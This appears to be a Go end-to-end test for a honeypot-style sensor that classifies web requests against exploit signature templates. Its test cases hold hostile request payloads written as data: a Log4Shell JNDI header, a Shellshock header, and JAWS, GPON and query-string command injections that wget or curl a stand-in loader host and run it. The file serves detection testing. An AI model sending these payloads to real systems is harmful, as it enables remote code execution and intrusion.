package e2e

import (
	"cmp"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
)

const acmeTemplate = `id: acme-export
info: {severity: high, classification: {cve-id: CVE-2099-0001}}
http:
  - method: GET
    path: ["{{BaseURL}}/acme/export.cgi?mode=debugshell"]
`

type noiseEvent struct {
	Activity                     string
	Signatures, CVEs, Indicators []string
}

func templateFolder(t *testing.T) string {
	t.Helper()
	dir := t.TempDir()
	for name, text := range map[string]string{"acme.yaml": acmeTemplate, "bad.yaml": "id: ["} {
		if err := os.WriteFile(filepath.Join(dir, name), []byte(text), 0o600); err != nil {
			t.Fatal(err)
		}
	}
	return dir
}

func TestNoiseIsNamed(t *testing.T) {
	t.Parallel()
	const loader = "https://loader.example/m"
	s := startSensor(t, t.TempDir(), nil, "--signatures", templateFolder(t))
	for _, c := range []struct{ method, path, body, header, activity, signature, indicator string }{
		{"GET", "/", "", "", "use", "", ""},
		{"GET", "/never/seen", "", "", "unknown", "", ""},
		{"GET", "/app/.env", "", "", "probe", "env-file", ""},
		{"GET", "/acme/export.cgi?mode=debugshell", "", "", "web-exploit", "acme-export", ""},
		{"GET", "/", "", "X-Note: ${${::-j}ndi:ldap://192.0.2.1/a}", "web-exploit", "log4shell", "ldap://192.0.2.1/a"},
		{"GET", "/", "", "User-Agent: () { :; }; wget " + loader, "web-exploit", "shellshock", loader},
		{"GET", "/shell?cd+/tmp;wget+" + loader + "?a=1;sh+m", "", "", "web-exploit", "jaws-shell", loader + "?a=1"},
		{"GET", "/new?a=1&b=1&&curl+" + loader + "&&sh+m&c=2", "", "", "web-exploit", "shell-injection", loader},
		{"POST", "/GponForm/diag_Form", "dest_host=`wget+" + loader + "`", "",
			"web-exploit", "gpon-diagnostics", loader},
		{"POST", "/chat", `{"message": "What does ${jndi:ldap://192.0.2.1/a} mean?"}`, "", "use", "", ""},
	} {
		persona := "litellm"
		if c.path == "/chat" {
			persona = "smolagents"
		}
		s.visitor("198.51.100.7").send(c.method, persona, c.path, c.body, cmp.Or(c.header, "Accept: */*"))
		e := list[noiseEvent](s, "events", nil)[0]
		has := func(list []string, want string) bool {
			return want == "" && len(list) == 0 || slices.Contains(list, want)
		}
		if e.Activity != c.activity || !has(e.Signatures, c.signature) || !has(e.Indicators, c.indicator) {
			t.Errorf("%+v: got %+v", c, e)
		}
	}
	if stdout, _, _ := run(t, "doctor", "--data", s.data); !strings.Contains(stdout, "bad files skipped: 1") {
		t.Errorf("the doctor says:\n%s", stdout)
	}
}

func TestOwnSignaturesNameStoredEvents(t *testing.T) {
	t.Parallel()
	s, own := startSensor(t, t.TempDir(), nil), templateFolder(t)
	s.visitor("198.51.100.7").send("GET", "litellm", "/acme/export.cgi?mode=debugshell", "")
	s.stop()
	imported := t.TempDir()
	for _, args := range [][]string{{"import", s.data, "--data", imported}, {"reclassify", "--data", s.data}} {
		_, stderr, status := run(t, append(args, "--signatures", own)...)
		if status != 0 || !strings.Contains(stderr, "bad.yaml") {
			t.Errorf("%s ended with %d: %s", args[0], status, stderr)
		}
	}
	for _, s.data = range []string{s.data, imported} {
		e := list[noiseEvent](s, "events", nil)[0]
		if e.Activity != "web-exploit" || !slices.Contains(e.CVEs, "CVE-2099-0001") {
			t.Errorf("got %+v", e)
		}
	}
}
